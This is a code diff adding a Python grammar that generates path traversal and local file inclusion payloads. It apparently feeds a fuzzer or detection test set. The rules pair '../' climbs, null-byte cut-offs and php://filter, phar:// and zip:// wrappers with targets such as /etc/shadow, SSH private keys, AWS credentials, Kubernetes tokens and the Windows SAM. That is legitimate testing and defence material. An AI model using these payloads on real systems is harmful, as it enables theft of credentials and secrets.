@@ -1,0 +1,42 @@
+"""Path traversal and local file inclusion."""
+
+RULES = {
+    "traversal": """
+        «folder?»«climb»«target_file»«cut_off?»¦«folder?»«climb»«target_file»¦«climb»«target_file»
+        «folder?»«step»«step»«climb»«any_file»¦«climb»«any_file»¦«step»«sensitive_file»
+        «absolute_file»«cut_off?»¦«wrapper»
+    """,
+    "folder": "/¦/«word»/¦«word»/¦/«word»/«word»/¦/var/www/«word»/¦./¦«word».jpg/",
+    "step": "../¦../¦../¦../¦../¦..\\¦..\\",
+    "climb": """
+        ../../¦../../../¦../../../../../¦..\\..\\¦..\\..\\..\\..\\¦«step»«climb»¦....//....//
+        ..;/..;/¦..././..././¦.././.././¦..//..//¦....\\\\....\\\\
+    """,
+    "unix_file": """
+        etc/passwd¦etc/passwd¦etc/shadow¦etc/hosts¦etc/group¦etc/issue¦etc/hostname¦etc/«word».conf
+        etc/nginx/nginx.conf¦etc/apache2/apache2.conf¦etc/ssh/sshd_config¦etc/mysql/my.cnf
+        proc/self/environ¦proc/self/cmdline¦proc/version¦proc/self/fd/«number»¦root/.bash_history
+        root/.ssh/id_rsa¦home/«word»/.ssh/authorized_keys¦var/log/«word»/access.log
+        var/log/auth.log¦home/«word»/.aws/credentials
+        var/run/secrets/kubernetes.io/serviceaccount/token
+    """,
+    "windows_file": """
+        boot.ini¦windows\\win.ini¦windows/win.ini¦windows\\system.ini¦winnt\\win.ini
+        windows\\system32\\drivers\\etc\\hosts¦windows\\system32\\config\\sam
+        inetpub\\wwwroot\\web.config
+    """,
+    "sensitive_file": """
+        .env¦.git/config¦.htaccess¦.htpasswd¦WEB-INF/web.xml¦web.config¦«word».php
+        «word»-«word».php¦«word»/«word».php¦«word».ini¦«word».conf¦«word».yml¦«word».properties
+        «word».sql¦«word».py
+    """,
+    "target_file": "«unix_file»¦«unix_file»¦«windows_file»¦«sensitive_file»",
+    "any_file": "«word»¦«word»/«word»¦«word».«letters»¦«word»/«word».txt¦«word»/",
+    "absolute_file": "/«unix_file»¦/«unix_file»¦c:\\«windows_file»¦c:/«windows_file»",
+    "cut_off": "%00¦%00.jpg¦%00.html¦?¦/.",
+    "wrapper": """
+        file:///«unix_file»¦file:///c:/«windows_file»¦php://filter/resource=«sensitive_file»
+        php://filter/convert.base64-encode/resource=«word»¦phar://«word».jpg/«word»¦php://input
+        php://filter/read=string.rot13/resource=«sensitive_file»¦zip://«word».zip#«word».php
+    """,
+}
